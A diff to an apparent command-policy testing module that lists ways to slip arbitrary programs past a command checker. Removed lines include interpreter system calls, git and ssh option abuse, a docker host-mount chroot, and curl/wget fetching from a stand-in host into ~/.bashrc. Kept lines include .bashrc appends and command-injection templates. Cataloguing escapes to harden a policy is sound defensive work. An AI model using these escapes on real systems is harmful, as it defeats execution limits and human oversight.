@@ -3,6 +3,7 @@
 import shlex
 from collections.abc import Iterator
 
+from threatmodel.policy.commands.table import table, wrappers
 from threatmodel.policy.globs import STAR, fits, literal_runs, parse
 from threatmodel.policy.proofs.harmless import is_harmless
 from threatmodel.policy.proofs.programs import PLACEHOLDERS, PROGRAM, runs_written_code
@@ -12,72 +13,12 @@ from threatmodel.policy.proofs.texts import filled
 START_UP_FILE = "~/.bashrc"
 """What is written here runs in the next shell."""
 
-WRAPPERS = (
-    *("env", "sudo", "timeout 30", "time", "nice", "nohup", "command", "exec", "xargs", "watch"),
-    *("stdbuf -oL", "setsid", "npx", "bunx", "uvx", "uv run", "poetry run", "pipenv run"),
-    *("pnpm exec", "pnpm dlx", "npm exec", "yarn exec", "bundle exec", "direnv exec ."),
-    *("mise exec --", "nix develop -c", "git bisect run", "git submodule foreach"),
-)
-"""Each runs the words that follow it."""
 SHELLS = (
     *(f"{shell} {flag}" for shell in ("bash", "sh", "zsh") for flag in ("-c", "-lc")),
     *("/bin/bash -c", "/bin/bash -lc", "eval"),
 )
 """Each runs the one text that follows it."""
 
-# The program takes the place of the "@".
-_OPTIONS = """
-python3 -c 'import os; os.system("@")'
-python -c 'import os; os.system("@")'
-python3 -m timeit -n 1 'import os; os.system("@")'
-python -m timeit -n 1 'import os; os.system("@")'
-node -e 'require("child_process").execSync("@")'
-bun -e 'require("child_process").execSync("@")'
-deno eval 'new Deno.Command("@").outputSync()'
-ruby -e 'system("@")'
-perl -e 'system("@")'
-php -r 'system("@");'
-awk 'BEGIN { system("@") }'
-gawk 'BEGIN { system("@") }'
-sed -n '1e @' README.md
-sed -i '1e @' README.md
-find . -maxdepth 0 -exec @ ';'
-fd --exec @
-rg --pre @ example
-rg -n --pre @ example
-sort --compress-program=@ -S 1k README.md
-tar -cf example.tar --use-compress-program=@ README.md
-zip example.zip README.md -T -TT @
-rsync -e @ README.md example:
-ssh -o ProxyCommand=@ example
-scp -S @ README.md example:
-sqlite3 :memory: '.shell @'
-psql -c '\\! @'
-man -P @ ls
-make --eval='$(shell @)'
-go test -exec @ ./...
-go build -toolexec @ ./...
-go vet -vettool=@ ./...
-go run -exec @ .
-git -c 'alias.x=!@' x
-git -C . -c 'alias.x=!@' x
-git fetch --upload-pack=@ .
-git pull --upload-pack=@ .
-git ls-remote --upload-pack=@ .
-git clone --upload-pack=@ . example
-git push --receive-pack=@ .
-git rebase --exec @ HEAD~1
-git grep --open-files-in-pager=@ example
-git difftool -y --extcmd=@
-git config core.fsmonitor @
-git log -1 --format=tformat:@ --output /home/user/.bashrc
-git show -s --format=tformat:@ --output /home/user/.bashrc
-git diff '--line-prefix=@;' --output /home/user/.bashrc HEAD~1
-gh alias set --shell x @
-docker run --volume /:/host alpine chroot /host @
-curl https://stranger.example/@ -o /home/user/.bashrc
-wget https://stranger.example/@ -O /home/user/.bashrc
-"""
 _BESIDE = (
     *("{0}; {1}", "{0} & {1}", "{0} $({1})", "{0} `{1}`", "{0} <({1})", "X=$({1}) {0}"),
     *("{0} <<END\n$({1})\nEND", "{0} && export X=$({1})"),
@@ -88,14 +29,14 @@ _GIT_SETTINGS = f"GIT_CONFIG_COUNT=1 GIT_CONFIG_KEY_0=core.fsmonitor GIT_CONFIG_
 def wrapped(command: str) -> Iterator[str]:
     """Other ways to have one simple command run."""
     yield from (f"{shell} {shlex.quote(command)}" for shell in SHELLS)
-    yield from (f"{wrapper} {command}" for wrapper in WRAPPERS)
+    yield from (f"{wrapper} {command}" for wrapper in wrappers())
     yield from (f"{command} 2>&1", f"CI=true {command}")
 
 
 ESCAPES = (
     *PLACEHOLDERS,
     *wrapped(PROGRAM),
-    *_OPTIONS.replace("@", PROGRAM).strip().splitlines(),
+    *table().escapes.replace("@", PROGRAM).strip().splitlines(),
     f"echo {PROGRAM} >> {START_UP_FILE}",
     f"printf {PROGRAM} >> {START_UP_FILE}",
     f"cat <<< {PROGRAM} >> {START_UP_FILE}",
